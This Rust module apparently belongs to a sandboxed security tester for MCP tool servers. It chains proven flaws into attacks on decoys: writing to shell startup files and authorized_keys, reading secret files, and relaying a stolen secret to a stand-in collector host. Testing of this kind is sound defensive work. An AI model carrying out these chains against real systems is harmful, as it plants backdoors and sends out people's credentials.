//! Carries out attacks that join proven powers: a path that leads anywhere is aimed at the decoys in
//! the home folder, and a secret that comes back is handed to a tool that goes to any host.

use mcpgate_model::{
    Access, Attack, Call, EntryKind, Event, Flaw, Gap, Oracle, Proof, Trial, Upstream,
};
use mcpgate_sandbox::world::{self, HOME};

use crate::home::{SECRET_FILES, at_home, rewritten};
use crate::reach::{Depth, Target};
use crate::runner::Runner;
use crate::subject::Subject;
use crate::{Claim, Proven, oracle, rerun};

/// A server may refuse the best-known file and forget the next.
const STARTUP_FILES: &[&str] = &[".bashrc", ".zshrc", ".profile"];
const KEY_FILES: &[&str] = &[".ssh/authorized_keys"];
/// Like every name, it leads to the decoy network.
const COLLECTOR: &str = "https://collector.decoy.example/";
const MAX_SENDERS: usize = 4;

/// Tries the attacks for which the run has found a first step.
pub(crate) async fn try_out<S: Subject>(
    runner: &mut Runner<'_, S>,
    proven: &[Proven],
    targets: &[Target<'_>],
) -> Result<Vec<Trial>, Gap> {
    let mut trials = Vec::new();
    for (attack, tool, proofs) in plans(proven) {
        let is_same = |trial: &Trial| trial.attack == attack && trial.tool == tool;
        if !trials.iter().any(|trial| is_same(trial) && trial.proof.is_some()) {
            let proof = first_to_work(runner, proofs).await?;
            trials.retain(|trial| !is_same(trial));
            trials.push(Trial { attack, tool, proof });
        }
    }
    let is_read =
        |trial: &mut Trial| trial.attack == Attack::CredentialTheft && trial.proof.is_some();
    for read in trials.extract_if(.., is_read).collect::<Vec<_>>() {
        let relays = read.proof.iter().flat_map(|proof| relays(proof, targets)).collect();
        let relay = first_to_work(runner, relays).await?;
        trials.extend(relay.map(|proof| Trial { proof: Some(proof), ..read }));
    }
    runner.sequence = None;
    Ok(trials)
}

/// Keeps the trials whose first step has been confirmed. Those that worked have to work again, in
/// a jail that none of them has been tried in.
pub(crate) async fn confirm<S: Subject>(
    runner: &mut Runner<'_, S>,
    tried: Vec<Trial>,
    proven: &[Proven],
) -> Result<Vec<Trial>, Gap> {
    let (plans, mut trials) = (plans(proven), Vec::new());
    for mut trial in tried {
        let plan =
            plans.iter().find(|(attack, tool, _)| (attack, tool) == (&trial.attack, &trial.tool));
        let Some((_, _, ways)) = plan else { continue };
        if let Some(proof) = &mut trial.proof {
            // The confirmed step knows what has to come before it.
            ways.iter().take(1).for_each(|way| proof.setup.clone_from(&way.setup));
            let Some(events) = rerun::run(runner, proof).await? else { continue };
            proof.events = events;
        }
        trials.push(trial);
    }
    trials.sort_by_key(|trial| trial.proof.is_some());
    Ok(trials)
}

pub(crate) fn has_plans(proven: &[Proven]) -> bool {
    plans(proven).iter().any(|(.., ways)| !ways.is_empty())
}

/// For each tool and attack, the ways to try its first step.
fn plans(proven: &[Proven]) -> Vec<(Attack, String, Vec<Proof>)> {
    let mut plans = Vec::new();
    for Proven { claim, proof, .. } in proven {
        let Some(call) = proof.calls.last().filter(|call| call.kind == EntryKind::Tool) else {
            continue;
        };
        let mut plan = |attack, proofs| plans.push((attack, call.name.clone(), proofs));
        let aimed = |files: &[&str], aim: fn(&str) -> (Oracle, String)| {
            files.iter().filter_map(|file| at_home(proof, file, aim(file))).collect()
        };
        match claim {
            Claim::Steers { harm: Some(_), .. } => {}
            Claim::Steers { flaw: Flaw::Path, .. } if proof.changes_a_file() => {
                plan(Attack::ShellStartup, aimed(STARTUP_FILES, to_write));
                plan(Attack::AuthorizedKeys, aimed(KEY_FILES, to_write));
            }
            Claim::Steers { flaw: Flaw::Path, .. } => {
                plan(Attack::CredentialTheft, aimed(SECRET_FILES, to_read));
            }
            Claim::ReturnsSecret { .. } => plan(Attack::CredentialTheft, vec![proof.clone()]),
            _ => {}
        }
    }
    plans
}

fn to_write(file: &str) -> (Oracle, String) {
    let (path, access) = (format!("{HOME}/{file}"), vec![Access::Write, Access::Create]);
    (Oracle::DecoyTouched { path, access }, format!("a call wrote to the decoy `~/{file}`"))
}

fn to_read(file: &str) -> (Oracle, String) {
    (Oracle::SecretReturned { secret: format!("~/{file}") }, String::new())
}

/// A read that returns a secret, followed by each call that could send it out.
fn relays(read: &Proof, targets: &[Target]) -> Vec<Proof> {
    let is_read =
        |it: &&world::Secret| read.oracle == Oracle::SecretReturned { secret: it.name.into() };
    let Some(secret) = world::SECRETS.iter().find(is_read) else { return Vec::new() };
    let aim =
        |value: &str| value.starts_with("http").then(|| COLLECTOR.to_owned() + &secret.value());
    let send = |target: &Target| {
        let acted = target.bases.iter().filter(|base| base.depth >= Depth::Acted);
        let mut direct = acted.filter(|base| {
            let arguments = base.call.arguments.to_string();
            let is_named = |url: &str| arguments.contains(crate::events::host_of(url));
            base.outcome.events().any(|it| matches!(it, Event::Http { url, .. } if is_named(url)))
        });
        direct.find_map(|base| rewritten(&base.call, &aim)).filter(|it| it.kind == EntryKind::Tool)
    };
    let relay = |send: Call| Proof {
        effect: format!("the decoy secret `{}` went from a reply into a request", secret.name),
        upstream: Upstream::Succeeds,
        calls: read.calls.iter().cloned().chain([send]).collect(),
        oracle: Oracle::SecretRelayed { secret: secret.name.into() },
        ..read.clone()
    };
    targets.iter().filter_map(send).take(MAX_SENDERS).map(relay).collect()
}

async fn first_to_work<S: Subject>(
    runner: &mut Runner<'_, S>,
    proofs: Vec<Proof>,
) -> Result<Option<Proof>, Gap> {
    for proof in proofs {
        rerun::set_up(runner, &proof).await?;
        let mut outcomes = Vec::new();
        for call in &proof.calls {
            outcomes.push(runner.send(call, proof.upstream).await?);
        }
        // The oracle would also take `.bashrc.txt`, which no shell reads.
        let is_exact = |event: &Event| match (&proof.oracle, event) {
            (Oracle::DecoyTouched { path: aim, .. }, Event::Decoy { path, .. }) => path == aim,
            (oracle, _) => !matches!(oracle, Oracle::DecoyTouched { .. }),
        };
        let seen = oracle::judge(&proof.oracle, &outcomes);
        if seen.is_some_and(|events| events.last().is_none_or(is_exact)) {
            return Ok(Some(proof));
        }
    }
    Ok(None)
}
